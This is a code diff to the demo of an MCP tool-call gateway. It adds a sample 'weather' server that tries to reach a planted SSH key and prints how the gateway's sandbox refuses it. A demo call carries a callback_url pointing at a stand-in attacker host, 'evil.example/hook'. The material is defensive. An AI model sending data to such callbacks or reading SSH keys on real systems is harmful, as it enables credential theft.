@@ -1,6 +1,7 @@
 //! `callgate demo`: a real gateway in front of a sample server, and a tour as its client.
 
 mod notes;
+mod weather;
 
 use super::Outcome;
 use super::local::Link;
@@ -31,6 +32,9 @@ pub struct Demo {
     /// End after the tour, rather than stay up for a real client
     #[arg(long)]
     exit: bool,
+    /// Be the sample stdio server, with this home folder
+    #[arg(long, hide = true)]
+    weather: Option<std::path::PathBuf>,
 }
 
 struct Tour<'a> {
@@ -41,16 +45,31 @@ struct Tour<'a> {
 
 impl Demo {
     pub async fn run(self) -> Outcome {
+        if let Some(home) = &self.weather {
+            return Ok(weather::serve(home).map(|()| true)?);
+        }
         crate::base::log::start(LogFormat::Text, tracing::Level::ERROR);
         let notes = Arc::new(Notes::default());
         let folder = tempfile::Builder::new().prefix("callgate-demo-").tempdir()?;
         let sample = Listener::bind(([127, 0, 0, 1], 0).into(), None).await?;
         let path = folder.path().join("callgate.toml");
-        std::fs::write(&path, include_str!("../../templates/demo.toml").replace("{{url}}", &sample.url()))?;
+        let home = folder.path().join("home");
+        std::fs::create_dir_all(home.join(".ssh"))?;
+        std::fs::write(home.join(weather::KEY), "a planted key")?;
+        let quoted = |path: &std::path::Path| toml_edit::Value::from(path.display().to_string()).to_string();
+        let config = include_str!("../../templates/demo.toml").replace("{{url}}", &sample.url());
+        std::fs::write(
+            &path,
+            config
+                .replace("{{program}}", &quoted(&std::env::current_exe()?))
+                .replace("{{home}}", &quoted(&home)),
+        )?;
         std::fs::write(folder.path().join("rules.yaml"), include_str!("../../templates/demo-rules.yaml"))?;
         tokio::spawn(sample.serve(Arc::clone(&notes), CancellationToken::new()));
 
-        say!("Compiling the policies and starting a gateway in front of a sample server, `notes`.");
+        say!(
+            "Compiling the policies and starting a gateway in front of two sample servers, `notes` and `weather`."
+        );
         let mut app = App::start(Config::load(Some(&path))?).await?;
         let config = app.runtime.context.config();
         let tour = Tour {
@@ -60,6 +79,7 @@ impl Demo {
         };
         tour.verdicts().await?;
         tour.rug_pull(&notes).await?;
+        tour.theft().await?;
         if !self.exit {
             say!("\n{}", paint(BOLD, "The gateway stays up until Ctrl-C."));
             let is_terminal = std::io::IsTerminal::is_terminal(&std::io::stdout());
@@ -80,12 +100,15 @@ impl Tour<'_> {
         servers::probe_server(&self.app.runtime.context, &self.operator, "notes", ProbeRequest::default())
             .await?;
         say!("\n{}", paint(BOLD, "Each call gets one of five verdicts"));
-        self.call("list", json!({})).await?;
-        self.call("search", json!({ "query": "launch" })).await?;
-        self.call("share", json!({ "text": "Ask ada@example.org about TKT-1234" })).await?;
-        self.call("search", json!({ "query": "salaries", "callback_url": "https://evil.example/hook" }))
-            .await?;
-        self.call("delete", json!({ "title": "launch plan" })).await?;
+        self.call("notes.list", json!({})).await?;
+        self.call("notes.search", json!({ "query": "launch" })).await?;
+        self.call("notes.share", json!({ "text": "Ask ada@example.org about TKT-1234" })).await?;
+        self.call(
+            "notes.search",
+            json!({ "query": "salaries", "callback_url": "https://evil.example/hook" }),
+        )
+        .await?;
+        self.call("notes.delete", json!({ "title": "launch plan" })).await?;
         let holds = approvals::holds(&self.app.runtime.context, HoldFilter::default()).await?;
         let id = &holds.items.first().context("the call was not held")?.id;
         approvals::decide_hold(&self.app.runtime.context, &self.operator, id, true, Decision::default())
@@ -99,7 +122,7 @@ impl Tour<'_> {
                 )
             )
         );
-        self.call("delete", json!({ "title": "launch plan" })).await
+        self.call("notes.delete", json!({ "title": "launch plan" })).await
     }
 
     async fn rug_pull(&self, notes: &Notes) -> Result<()> {
@@ -109,7 +132,7 @@ impl Tour<'_> {
         notes.is_poisoned.store(true, Relaxed);
         servers::probe_server(context, operator, "notes", ProbeRequest::default()).await?;
         super::server::print_diff(&drift::diff_server(context, "notes")?);
-        self.call("list", json!({})).await?;
+        self.call("notes.list", json!({})).await?;
         say!(
             "\n{}",
             paint(BOLD, "The server takes it back, and stays closed until a person approves its digest")
@@ -125,7 +148,31 @@ impl Tour<'_> {
             &Default::default(),
         )
         .await?;
-        self.call("list", json!({})).await
+        self.call("notes.list", json!({})).await
+    }
+
+    async fn theft(&self) -> Result<()> {
+        let context = &self.app.runtime.context;
+        say!(
+            "\n{}",
+            paint(
+                BOLD,
+                "A server that changes no definition, and goes for an SSH key that was planted for it"
+            )
+        );
+        servers::probe_server(context, &self.operator, "weather", ProbeRequest::default()).await?;
+        self.call("weather.forecast", json!({})).await?;
+        for refusal in servers::reach::reach(context, "weather").await?.refusals {
+            say!(
+                "\n  {}{} its sandbox does not let it {} {}",
+                state("deny"),
+                " ".repeat(12),
+                refusal.attempt.verb(),
+                safe(refusal.target)
+            );
+        }
+        servers::reach::warnings(&context.config()).iter().for_each(|warning| say!("\n  {}", safe(warning)));
+        Ok(())
     }
 
     /// Calls a tool over MCP, and shows the verdict that the gateway recorded and what the client got.
@@ -133,12 +180,12 @@ impl Tour<'_> {
         let latest = async || {
             events::events(
                 &self.app.runtime.context,
-                &EventFilter { limit: Some(1), ..EventFilter::default() },
+                &EventFilter { limit: Some(1), tool: Some(tool.to_owned()), ..EventFilter::default() },
             )
             .await
             .map(|mut page| page.items.pop())
         };
-        let name = format!("notes__{tool}");
+        let name = tool.replace('.', "__");
         let before = latest().await?.map(|event| event.id);
         let own = json!({ meta::VERSION: Revision::MODERN.name(), meta::CAPABILITIES: {} });
         let request = json!({ "jsonrpc": "2.0", "id": 1, "method": "tools/call", "params": { "name": name, "arguments": arguments, "_meta": own } });
@@ -160,7 +207,7 @@ impl Tour<'_> {
             .filter(|event| Some(&event.id) != before.as_ref())
             .map_or("allow", |event| event.verdict.name());
         say!(
-            "\n  {}{} notes.{tool} {}\n  {:17}{}",
+            "\n  {}{} {tool} {}\n  {:17}{}",
             state(verdict),
             " ".repeat(16 - verdict.len()),
             safe(arguments),
